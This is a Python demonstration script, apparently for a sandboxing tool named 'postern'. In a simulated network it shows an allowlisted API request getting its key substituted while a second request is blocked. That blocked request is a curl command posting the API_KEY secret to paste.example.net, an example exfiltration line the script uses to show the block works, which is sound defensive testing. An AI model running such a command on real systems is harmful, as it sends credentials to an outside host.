"""The main job, shown in a private network: one request goes out with its key swapped, and one is blocked."""

import shlex
import subprocess
import sys
from pathlib import Path

from harness import SECRET, Request, Response, World, machine
from harness.internet import Internet

OPTIONS = ["--allow", "api.example.com", "--secret", "API_KEY=api.example.com"]
ALLOWED = 'echo "my key: $API_KEY"; curl -sS -H "Authorization: Bearer $API_KEY" https://api.example.com/'
BLOCKED = 'curl -sS -d "$API_KEY" https://paste.example.net/; true'


def check_key(request: Request) -> Response:
    if request.headers["Authorization"] == f"Bearer {SECRET}":
        return Response("api.example.com: welcome\n")
    return Response("api.example.com: wrong key\n", 401)


def show(world: World, script: str) -> int:
    command = ["postern", "run", *OPTIONS, "--", "sh", "-c", script]
    print(f"\n$ {shlex.join(command[:-3])} \\\n    {shlex.join(command[-3:])}")
    process = world.spawn(*command, env={"API_KEY": SECRET}, stderr=subprocess.STDOUT)
    print(f"{process.communicate()[0]}[exit {process.returncode}]")
    return process.returncode


def main() -> int:
    machine.enter(sys.argv)
    machine.furnish(Path(sys.argv[1]))
    world = World(Internet())
    api, paste = world.http("api.example.com", check_key), world.http("paste.example.net")
    print(f"Two HTTPS origins run in a private network. The real key is {SECRET}.")

    allowed = show(world, ALLOWED)
    received = [request.headers["Authorization"] for request in api.requests]
    print(f"\napi.example.com received: {', '.join(received) or 'nothing'}")

    blocked = show(world, BLOCKED)
    print(f"\npaste.example.net saw {len(paste.connections)} connections.")
    return 0 if (allowed, received, blocked, paste.connections) == (0, [f"Bearer {SECRET}"], 77, []) else 1


if __name__ == "__main__":
    sys.exit(main())
